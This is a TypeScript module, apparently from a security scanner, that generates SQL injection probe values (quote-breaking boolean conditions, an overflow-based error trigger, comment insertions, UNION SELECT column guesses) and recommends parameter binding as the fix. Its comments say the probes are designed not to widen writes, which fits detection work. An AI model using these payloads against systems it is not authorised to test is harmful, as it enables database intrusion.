// Values that a database runs. None can make a write match more rows: there is no OR, no comment that would cut off a
// WHERE, no second statement, and no ||, which is OR to MySQL.
import { wordsOf } from "../../tools/index.js";
import type { Tracers } from "../tracers.js";
import type { PayloadKind, Technique } from "./payload.js";

const MOST_COLUMNS = 8;
export const NAMES_TABLE = /\b(?:table|view)s?(?: names?)?$/;
const NAMES_COLUMN = /\b(?:column|field)s?(?: names?)?$/;
const NAME_QUOTES = ['""', "``", "[]"];

/** A sum that only SQL can work out, and what it comes to. */
export function sumOf(tracers: Tracers, word: string): [sum: string, proof: string] {
  const [factor, proof] = tracers.product(word.length);
  return [`${factor}*length(lower('${word}'))`, proof];
}

const computing = (write: (sum: string, word: string) => string, isLead = false): Technique => ({
  deed: "had the database compute the value",
  isLead,
  make({ tracers }) {
    const word = tracers.word();
    const [sum, proof] = sumOf(tracers, word);
    return { value: write(sum, word), proof };
  },
});

type Pair = NonNullable<Technique["pair"]>;

const pairing = (pair: Pair, isLead = false): Technique => ({
  deed: "gave one result for every true SQL condition in the value, and another for every false one",
  isLead,
  pair,
});

const narrowing = (pair: Pair, isLead = false): Technique => ({ ...pairing(pair, isLead), narrows: true });

/**
 * Where a name stands, as in a PRAGMA, nothing is computed. But a closed comment beside it changes nothing, and the same
 * characters in another order are a syntax error.
 */
const commenting = (write: (comment: string, word: string) => string): Technique => ({
  deed: "had the database skip a SQL comment in the value",
  keepsMeaning: true,
  pair: (_, word, isTrue) => write(isTrue ? `/*${word}_*/` : `/${word}*_*/`, word),
});

/** After a quoted name, our word is its alias. */
const comments = (name: string, reads: boolean): Technique[] => [
  commenting((comment) => comment + name),
  ...(reads ? NAME_QUOTES : []).map(([open, close]) =>
    commenting((comment, word) => `${name}${close}${comment}${open}${word}`),
  ),
];

/**
 * A value that matches no row, unless the condition holds. Then it overflows, and the statement does nothing. PostgreSQL
 * works out constants beforehand, so the condition must be a part of the sum.
 */
const failingIf = (condition: string, word: string, value = "NULL"): string =>
  `(SELECT ${value}+0*abs(-9223372036854775807-CASE WHEN ${condition} THEN 1 ELSE 0 END) AS ${word})`;

/** Out of quotes the value may be a whole condition, and there only NULL matches no row. */
const writing = (quote: string): Technique => ({
  deed: "wrote for every false SQL condition in the value, and for no true one",
  unlessTrue: (condition, word, sum) =>
    quote ? `0${quote}+${failingIf(condition, word, sum)}+${quote}0` : failingIf(condition, word),
});

/** A UNION is no part of any UPDATE or DELETE. It must have as many columns as the tool's own query. */
const unions = (start: string, end: (word: string) => string): Technique[] =>
  Array.from({ length: MOST_COLUMNS }, (_, more) =>
    computing((sum, word) => `${start} UNION SELECT ${Array(more + 1).fill(sum)}${end(word)}`),
  );

export const sql: PayloadKind = {
  signature: "SQL_INJECTION",
  fix: "Bind it as a parameter. Take the name of a table or column from a fixed list.",
  techniques({ valid, seems, reads, isBlind, leaf }) {
    const name = wordsOf(leaf.name).join(" ");
    const isDirection = /^(?:asc|desc)$/i.test(valid) || /\b(?:direction|order|sort dir)$/.test(name);
    const isName = /^[\w.]+$/.test(valid);
    const unquoted = [
      pairing((condition, word) => failingIf(condition, word)),
      ...(isName && reads ? [narrowing((condition) => `${valid} AND ${condition}`)] : []),
      // After the direction of an ORDER BY.
      ...(isDirection ? [pairing((condition, word) => `ASC,${failingIf(condition, word)}`)] : []),
      ...(isName && !isBlind && (NAMES_TABLE.test(name) || NAMES_COLUMN.test(name)) ? comments(valid, reads) : []),
      // For a list of columns. As a condition it is no SQL at all.
      ...(reads && seems !== "number" ? [computing((sum) => `NULL,${sum}`)] : []),
    ];
    if (seems === "number") return [...unquoted, writing("")];
    // The tool's own closing quote ends the last text, also after a %.
    const after = (quote: string, isLead = false) =>
      narrowing(
        (condition, word) => `${valid}${quote} AND ${condition} AND ${quote}${word}${quote} LIKE ${quote}${word}`,
        isLead,
      );
    return [
      computing((sum) => `0'+${sum}+'0`, true),
      ...(reads || seems === "program" ? [computing((sum) => `SELECT ${sum}`)] : []),
      // For a tool that runs any statement but a SELECT.
      ...(!reads && seems === "program" ? [computing((sum) => `VALUES(${sum})`)] : []),
      after("'", true),
      pairing((condition, word) => `0'+${failingIf(condition, word)}+'0`),
      reads ? after('"') : pairing((condition, word) => `0"+${failingIf(condition, word)}+"0`),
      // Only where the value stood before a %, so that it matches no more than it did.
      ...(reads ? [narrowing((condition, word) => `${valid}%' AND ${condition} AND '${word}%'='${word}`)] : []),
      // In brackets, as of lower() or IN.
      ...(reads && !isBlind
        ? [narrowing((condition, word) => `${valid}') AND ${condition} AND ('${word}' LIKE '${word}`)]
        : []),
      ...unquoted,
      ...["'", '"'].map(writing),
      ...(reads && isBlind ? unions(`${valid}'`, (word) => ` WHERE '${word}' LIKE '${word}`) : []),
    ];
  },
};
